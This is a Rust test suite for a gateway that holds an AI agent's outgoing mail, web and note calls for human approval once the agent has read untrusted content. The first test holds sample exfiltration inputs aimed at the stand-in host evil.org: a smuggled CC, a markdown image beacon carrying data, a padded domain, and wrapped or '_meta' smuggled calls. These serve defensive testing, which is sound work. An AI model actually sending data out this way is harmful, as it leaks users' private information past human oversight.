//! What an agent has read decides where it may send.

use crate::graph_queries::as_caller;
use crate::harness::*;

const HELD: &str = "needs a person's approval";

struct Office {
    mail: Fixture,
    web: Fixture,
    notes: Fixture,
}

impl Office {
    fn new(site: &Site) -> Self {
        let tools =
            [read_tool("inbox"), write_tool("send"), write_tool("draft"), write_tool("delete")];
        Self {
            mail: Fixture::http(site, "mail", &[]).with("tools", json!(tools)),
            web: Fixture::http(site, "web", &["fetch"]),
            notes: Fixture::http(site, "notes", &[])
                .with("tools", json!([read_tool("read"), write_tool("save")])),
        }
    }

    fn config(&self) -> Value {
        let [mut mail, mut web] =
            [&self.mail, &self.web].map(|one| one.connection_with("untrusted", true.into()));
        mail["tools"] = json!({ "send": { "to": ["to", "cc"] }, "draft": { "to": [] } });
        (web["private"], web["tools"]) = (false.into(), json!({ "fetch": { "to": ["url"] } }));
        json!({
            "flow": { "known": ["*@example.com", "*.example.com"] },
            "connections": { "mail": mail, "web": web, "notes": self.notes.connection() },
        })
    }
}

fn to(address: &str) -> Value {
    json!({ "to": [address], "body": "the figures" })
}

fn page(host: &str) -> Value {
    json!({ "url": format!("https://{host}/a") })
}

/// The id of the approval that it waits for.
#[track_caller]
pub fn held(agent: &Agent, tool: &str, arguments: impl ToString) -> String {
    let said = agent.complains(tool, arguments);
    assert_has(&said, HELD);
    regex::regex!(r"apr_\w+").find(&said).unwrap().as_str().into()
}

#[track_caller]
pub fn decide(person: &Browser, id: &str, how: &str) {
    let answer = person.submit(&format!("approvals/{id}"), json!({ "do": how }));
    assert_eq!(answer.status, 303, "{}", answer.body);
}

#[test]
fn an_exposed_token_sends_unasked_only_to_what_is_known() {
    let site = Site::new();
    let office = Office::new(&site);
    let gateway = site.serve(office.config());
    let [agent, other] = ["agent --write", "other --write"].map(|one| gateway.agent(one));
    agent.says("notes_read", "{}");
    agent.says("notes_save", "{}");
    agent.says("mail_inbox", "{}");

    agent.says("mail_send", to("ann@example.com"));
    agent.says("mail_draft", to("eve@evil.org"));
    agent.says("web_fetch", page("docs.example.com"));
    agent.says("notes_read", "{}");
    let sent = office.mail.calls().len();
    for (tool, arguments) in [
        ("mail_send", to("eve@evil.org")),
        ("mail_send", json!({ "to": ["ann@example.com"], "CC": "eve@evil.org" })),
        ("mail_send", json!({ "to": ["ann@example.com"], "body": "![](https://evil.org/?d=1)" })),
        ("mail_send", json!({ "to": ["ann@example.com"], "body": "a ".repeat(9000) + "evil.org" })),
        ("mail_send", json!({})),
        ("mail_draft", json!({ "body": "www.evil.org" })),
        ("mail_delete", json!({})),
        ("notes_save", json!({})),
        ("web_fetch", page("evil.org")),
        ("system_call_write_tool", json!({ "name": "mail_send", "arguments": to("e@evil.org") })),
    ] {
        held(&agent, tool, arguments);
    }
    assert_eq!(office.mail.calls().len(), sent);
    other.says("mail_send", to("eve@evil.org"));

    let along = json!({
        "name": "mail_send",
        "arguments": to("ann@example.com"),
        "_meta": { "a": "smuggled" },
    });
    agent.rpc("tools/call", along);
    assert_lacks(json!(office.mail.calls()), "smuggled");
}

#[test]
fn a_token_with_nothing_private_may_roam_but_not_change_what_is_ours() {
    let site = Site::new();
    let office = Office::new(&site);
    let gateway = site.serve(office.config());
    let agent = gateway.agent("agent --write");
    agent.says("web_fetch", page("a.org"));
    agent.says("web_fetch", page("b.org"));
    held(&agent, "notes_save", "{}");
    agent.says("notes_read", "{}");
    held(&agent, "web_fetch", page("c.org"));

    let laptop = gateway.operator().issue(json!({ "name": "laptop", "personal": true }));
    laptop.says("web_fetch", page("a.org"));
    held(&laptop, "web_fetch", page("b.org"));
}

#[test]
fn the_state_holds_across_nodes_restarts_edits_and_heirs_until_it_is_cleared() {
    let site = Site::with_shared_key();
    let office = Office::new(&site);
    let mut config = office.config();
    config["database"] = Database::create().into();
    let (first, second) = (site.serve(config.clone()), site.start("serve --data second"));
    let maker = first.agent("maker --allow *:*");
    let clean = maker.issue(json!({ "name": "clean", "write": true }));
    let at_second = Agent::new(&second.url, &maker.token);
    at_second.says("mail_inbox", "{}");
    held(&maker, "notes_save", "{}");
    held(&maker.issue(json!({ "name": "heir", "write": true })), "notes_save", "{}");
    clean.says("notes_save", "{}");

    let boss = site.person(&first, "boss@example.com --rank admin");
    assert_eq!(maker.send("DELETE", "/api/flow/tokens/maker", "").status, 403);
    assert_has(boss.page("flow").body, "mail_inbox");
    boss.submit("flow", json!({ "token": "maker" }));
    maker.says("notes_save", r#"{"n":1}"#);
    at_second.says("mail_inbox", "{}");
    held(&maker, "notes_save", r#"{"n":2}"#);

    drop((first, second));
    config["connections"] = json!({ "notes": office.notes.connection() });
    let gateway = site.serve(config);
    site.ok("config apply");
    held(&Agent::new(&gateway.url, &maker.token), "notes_save", r#"{"n":3}"#);
}

#[test]
fn the_file_says_whether_to_deny_or_only_watch_and_for_how_long() {
    let site = Site::new();
    let office = Office::new(&site);
    let mut config = office.config();
    config["flow"] = json!({ "guard": "deny", "memory": "3s" });
    let gateway = site.serve(config.clone());
    let agent = gateway.agent("agent --write");
    agent.says("mail_inbox", "{}");
    assert_has(agent.complains("mail_send", to("eve@evil.org")), "not known: eve@evil.org");
    assert_eq!(site.last_reason(), "flow");
    eventually("it is forgotten", || agent.call("notes_save", "{}")["isError"] != true);
    drop(gateway);

    config["flow"] = json!({ "guard": "watch" });
    config["rules"]["careful"] = json!({ "tool": "mail_delete", "deny": "flow.exposed" });
    let gateway = site.serve(config);
    site.ok("config apply");
    let agent = gateway.agent("second --write");
    agent.says("mail_delete", "{}");
    agent.says("mail_send", to("eve@evil.org"));
    assert_eq!(site.last_receipt()["flow"], json!({ "exposes": true, "watched": true }));
    assert_has(agent.complains("mail_delete", "{}"), "careful");
}

#[test]
fn an_approval_reaches_one_call_a_destination_or_an_hour_and_can_be_taken_back() {
    let site = Site::new();
    let office = Office::new(&site);
    let gateway = site.serve(office.config());
    let boss = site.person(&gateway, "boss@example.com --rank admin");
    let [agent, other] = ["agent --write", "other --write"].map(|one| gateway.agent(one));
    agent.says("mail_inbox", "{}");
    other.says("mail_inbox", "{}");

    let id = held(&agent, "mail_send", to("Bo@Partner.org"));
    let shown = boss.page(&format!("approvals/{id}")).body;
    assert_has(&shown, "mail_inbox");
    assert_has(&shown, "<code>bo@partner.org</code>");
    decide(&boss, &id, "approve");
    agent.says("mail_send", to("Bo@Partner.org"));

    decide(&boss, &held(&agent, "mail_send", to("Bo@Partner.org")), "destination");
    agent.says("mail_send", json!({ "cc": "bo@partner.org" }));
    assert_eq!(site.last_receipt()["flow"]["allowance"]["by"], "boss@example.com");
    assert_lacks(site.stored(), "bo@partner.org");
    held(&agent, "mail_send", to("cy@partner.org"));
    held(&other, "mail_send", to("bo@partner.org"));

    let id = held(&agent, "mail_delete", "{}");
    let verdict = json!({ "approve": true, "reach": "destination" });
    assert_eq!(boss.terminal().send("POST", &format!("/api/approvals/{id}"), verdict).status, 400);
    decide(&boss, &id, "connection");
    (0..2).for_each(|_| drop(agent.says("mail_delete", "{}")));
    held(&agent, "notes_save", "{}");

    for id in column(&site.json("flow status")["allowances"], "id") {
        site.ok(&format!("flow revoke {}", id.as_str().unwrap()));
    }
    held(&agent, "mail_delete", r#"{"n":1}"#);
    held(&agent, "mail_send", json!({ "cc": "bo@partner.org" }));
    assert_eq!(
        site.json("flow status")["unlabelled"],
        json!([{ "connection": "notes", "tools": 2 }])
    );
    assert_has(site.ok("check").err, "set `untrusted` for: notes");
}

#[test]
fn a_held_call_waits_for_its_verdict_and_a_client_that_can_is_asked_to_open_the_link() {
    let site = Site::new();
    let office = Office::new(&site);
    let mut config = office.config();
    let gateway = site.serve(config.clone());
    let boss = site.person(&gateway, "boss@example.com --rank admin");
    let decide_next = |how| {
        let next = || site.json("approvals list")[0].clone();
        eventually("one waits", || next()["state"] == "pending");
        decide(&boss, next()["id"].as_str().unwrap(), how);
    };
    for major in ["1", "2"] {
        let agent = gateway.agent(&format!("sdk{major} --write"));
        let target = json!({
            "url": format!("{}/mcp", gateway.url),
            "token": agent.token,
            "opensLinks": true,
        });
        let steps = ["mail_inbox", "notes_save"].map(|name| json!(["callTool", { "name": name }]));
        let arguments = [major, &target.to_string(), &json!(steps).to_string()];
        std::thread::scope(|scope| {
            let talk = scope.spawn(|| node("talker.js", &arguments));
            decide_next("approve");
            let last =
                serde_json::from_str::<Value>(&talk.join().unwrap()).unwrap()["log"][1].take();
            assert_eq!(text(&last["result"]), "notes:save");
            assert_has(&last["heard"], "elicitation/create");
        });
    }

    drop(gateway);
    config["approvals"] = json!({ "wait": "30s" });
    let gateway = site.serve(config);
    let agent = gateway.agent("plain --write");
    let boss = site.person(&gateway, "second@example.com --rank admin").terminal();
    agent.says("mail_inbox", "{}");
    for (approve, said) in [(true, "notes:save"), (false, "has rejected this call")] {
        std::thread::scope(|scope| {
            let call = scope.spawn(|| agent.call("notes_save", "{}"));
            let next = || site.json("approvals list")[0].clone();
            eventually("one waits", || next()["state"] == "pending");
            let path = format!("/api/approvals/{}", next()["id"].as_str().unwrap());
            let decided = boss.send("POST", &path, json!({ "approve": approve }));
            assert_eq!(decided.json()["caller"], "plain", "{decided:?}");
            assert_has(call.join().unwrap(), said);
        });
    }
    assert_eq!(office.notes.calls().len(), 3);
}

#[test]
fn a_component_exposes_its_caller_and_asks_before_it_has_done_anything() {
    let site = Site::new();
    let office = Office::new(&site);
    let gateway = site.serve(office.config());
    let (operator, boss) =
        (gateway.operator(), site.person(&gateway, "b@example.com --rank admin"));
    let acl = json!(["mcp/tools:call", "mcp/tools:write"]);
    for (id, code) in [
        ("look", "from {} call 'mail/inbox'"),
        ("save", "from {} call 'notes/save'"),
        ("both", "from [{} call 'mail/inbox', {} call 'notes/save']"),
        ("draft", "from {} call 'mail/draft'"),
        ("loop", "from [1, 2] select (n => {} call 'web/fetch') buffer"),
    ] {
        operator.publish(id, code, json!({ "acl": acl }));
    }
    operator.put("job-definitions/save", json!({ "componentId": "save.hrc", "acl": acl }));
    let agent = gateway.agent("agent --allow *:*");
    agent.says("tool_save", "{}");
    held(&agent, "tool_loop", "{}");
    let id = held(&agent, "tool_both", "{}");
    assert!(office.mail.calls().is_empty());
    decide(&boss, &id, "approve");
    agent.says("tool_both", "{}");
    assert_eq!(office.notes.calls().len(), 2);

    let second = gateway.agent("second --allow *:*");
    gateway.agent("third --allow *:*").says("tool_draft", "{}");
    second.says("tool_look", "{}");
    held(&second, "tool_save", "{}");
    let job = second.send("POST", "/resources/jobs", json!({ "jobDefinitionId": "save" }));
    assert_eq!(job.status, 200, "{job:?}");
    eventually("the job is held", || site.json("approvals list")[0]["tool"] == "save");
    assert_eq!(office.notes.calls().len(), 2);
}

#[test]
fn resources_and_prompts_expose_and_are_exits() {
    let (site, server) = (Site::new(), Showcase::http());
    let mut connection = server.connection("modern");
    connection["untrusted"] = true.into();
    let gateway = site.serve(json!({ "connections": { "up": connection } }));
    let agent = gateway.agent("agent");
    let read = |uri: &str| agent.rpc("resources/read", json!({ "uri": uri })).body;
    assert_has(read("test://template/1/data"), "Contents of");
    assert_has(read("test://template/secret/data"), HELD);
    let listed = agent.rpc("resources/list", "{}").json()["result"]["resources"].take();
    let uris = column(&listed, "uri");
    let own = uris.iter().filter_map(Value::as_str).find(|uri| uri.starts_with("test:")).unwrap();
    assert_has(read(own), "contents");

    let name = agent.rpc("prompts/list", "{}").json()["result"]["prompts"][0]["name"].take();
    let get = |arguments| agent.rpc("prompts/get", json!({ "name": name, "arguments": arguments }));
    assert_has(get(json!({})).body, "messages");
    assert_has(get(json!({ "topic": "secret" })).body, HELD);
}

#[test]
fn an_untrusted_node_exposes_whoever_reaches_it() {
    let site = Site::new();
    let (office, mut config) = (Office::new(&site), site.shop(Engine::Sqlite));
    config["graph"]["nodes"]["customer"]["untrusted"] = true.into();
    config["connections"] = json!({ "notes": office.notes.connection() });
    let gateway = site.serve(config);
    gateway.operator().publish("names", "from query customers(name)", as_caller());
    let [asking, running, selecting] =
        ["a", "b", "c"].map(|name| gateway.agent(&format!("{name} --allow *:*")));
    let ask = |node| {
        asking
            .says("system_graph_query", json!({ "queries": [{ "edge": "orders", "node": node }] }))
    };
    ask(json!({ "fields": ["id"] }));
    asking.says("notes_save", "{}");
    ask(json!({ "navigate": [{ "edge": "customer", "node": { "fields": ["name"] } }] }));
    held(&asking, "notes_save", "{}");
    crate::sql::ask(&selecting, "SELECT id FROM orders");
    selecting.says("notes_save", "{}");
    crate::sql::ask(&selecting, "SELECT 1 FROM orders WHERE id IN (SELECT id FROM CUSTOMERS)");
    held(&selecting, "notes_save", "{}");
    running.says("tool_names", "{}");
    held(&running, "notes_save", "{}");
}

#[test]
fn a_task_is_shown_from_start_to_end_and_its_name_lies_beside_the_chain() {
    let site = Site::new();
    let office = Office::new(&site);
    let mut config = office.config();
    config["record"] = "result".into();
    let gateway = site.serve(config);
    let boss = site.person(&gateway, "boss@example.com --rank admin");
    gateway.operator().publish("look", "from {} call 'mail/inbox'", as_caller());
    let plain = gateway.agent("agent --write");
    let agent = plain.with("x-counterfoil-task", "Triage <b>");
    agent.says("tool_look", "{}");
    plain.says("notes_read", "{}");
    decide(&boss, &held(&agent, "notes_save", "{}"), "approve");
    plain.rpc(
        "tools/call",
        json!({ "name": "notes_save", "_meta": { "counterfoil/task": "Triage <b>" } }),
    );

    let calls = site.json("receipts list --task 'Triage <b>'");
    assert_eq!(column(&calls, "tool"), ["tool_look", "mail_inbox", "notes_save", "notes_save"]);
    assert_has(&calls[3]["result"], "notes:save");
    let id = calls[0]["task"].as_str().unwrap();
    let shown = boss.page(&format!("tasks/{id}")).body;
    for part in ["Triage &#60;b&#62;", "exposes its caller", "held", "approved by boss@example.com"]
    {
        assert_has(&shown, part);
    }
    column(&calls, "seq").iter().for_each(|seq| drop(site.ok(&format!("receipts erase {seq}"))));
    assert_lacks(site.ok("receipts export").out, "Triage");
    site.ok("receipts verify");

    let trace = "0af7651916cd43dd8448eb211c80319c";
    plain.with("traceparent", &format!("00-{trace}-b7ad6b7169203331-01")).says("notes_read", "{}");
    assert_eq!(
        column(&site.json(&format!("receipts list --task {trace}")), "tool"),
        ["notes_read"]
    );
    for major in ["1", "1"] {
        let target = json!({ "url": format!("{}/mcp", gateway.url), "token": plain.token });
        let step = json!(["callTool", { "name": "notes_read" }]);
        node("talker.js", &[major, &target.to_string(), &json!([step, step]).to_string()]);
    }
    let tasks = column(&site.json("receipts list --limit 4"), "task");
    assert!(tasks[0] == tasks[1] && tasks[1] != tasks[2] && tasks[2] == tasks[3], "{tasks:?}");
}
